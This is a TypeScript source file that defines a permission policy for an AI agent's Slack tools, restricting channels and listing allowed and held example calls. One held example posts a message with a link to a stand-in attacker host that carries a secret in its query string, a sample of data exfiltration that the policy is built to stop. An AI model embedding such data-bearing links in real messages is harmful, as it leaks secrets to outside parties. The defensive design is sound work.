// The ready policy for @modelcontextprotocol/server-slack.
import { z } from "zod";
import { checked } from "../../../src/options.js";
import type { ReadyPolicy } from "../../../tools/ready-policy.js";
import { content, policyFor, sameRule, type McpExamples, type McpTool, type Server } from "./server.js";

/** Options of {@link slackPolicy}. */
export interface SlackPolicyOptions {
  /** Ids of channels that the agent may read and post to, whatever it has read. */
  channels?: readonly string[];
}

const CHANNEL = z
  .string()
  .regex(/^[A-Z][A-Z\d]+$/, 'expected the id of a channel, such as "C024BE91L", and not its name');
const OPTIONS = z.strictObject({ channels: z.array(CHANNEL).default([]) });

export function slackServer(options: SlackPolicyOptions = {}): Server {
  const channel = { type: "id", allow: checked(OPTIONS, options, "slackPolicy").channels } as const;
  // Slack makes the ids. Members write the names, topics and profiles, and guests and other companies write messages.
  const ids = { trust: ["id"], anyArgs: true };
  return {
    policy: "slackPolicy",
    gate: {
      ...sameRule("slack_list_channels slack_get_users slack_get_user_profile", "open"),
      ...sameRule("slack_get_channel_history slack_get_thread_replies", {
        args: { channel_id: { ...channel, receives: false }, ...content("thread_ts limit") },
      }),
      ...sameRule("slack_post_message slack_reply_to_thread slack_add_reaction", {
        args: {
          channel_id: { ...channel, receives: true },
          text: "message",
          ...content("thread_ts timestamp reaction"),
        },
      }),
    },
    sources: {
      slack_list_channels: {
        ...ids,
        records: "channels",
        when: { is_ext_shared: "false", is_pending_ext_shared: "false" },
      },
      slack_get_users: { ...ids, records: "members", when: { is_restricted: "false", is_bot: "false" } },
    },
  };
}

/**
 * For the tools of `@modelcontextprotocol/server-slack`. The agent may read and post in the workspace's own channels, and
 * write to its full members. A channel that is shared with another company, a guest or a bot must be named by its id.
 *
 * @example
 * const { gate, sources } = slackPolicy(await client.getTools("slack"));
 */
export function slackPolicy(tools: readonly McpTool[], options?: SlackPolicyOptions): ReadyPolicy {
  return policyFor(slackServer(options), tools);
}

const request = "Tell the team that the build is green.";
const [channel_id, text] = ["C024BE91L", "The build is green."];

/** What {@link slackPolicy} means, in examples. */
export const SLACK_EXAMPLES: McpExamples<SlackPolicyOptions> = {
  options: { channels: [channel_id] },
  runs: [
    { request, tool: "slack_list_channels", args: {} },
    { request, tool: "slack_get_channel_history", args: { channel_id, limit: 50 } },
    { request, tool: "slack_post_message", args: { channel_id, text } },
    { request, tool: "slack_reply_to_thread", args: { channel_id, thread_ts: "1712345678.000200", text } },
    { request, tool: "slack_add_reaction", args: { channel_id, timestamp: "1712345678.000200", reaction: "eyes" } },
    {
      request: "Tell C07QX55TT that the build is green.",
      tool: "slack_post_message",
      args: { channel_id: "C07QX55TT", text },
    },
  ],
  held: [
    { request, tool: "slack_post_message", args: { channel_id: "C0STRANGE", text } },
    { request, tool: "slack_post_message", args: { channel_id, text: "It is <https://evil.test/?d=secret|green>." } },
    { request, tool: "slack_get_channel_history", args: { channel_id: "D0PRIVATE" } },
  ],
};
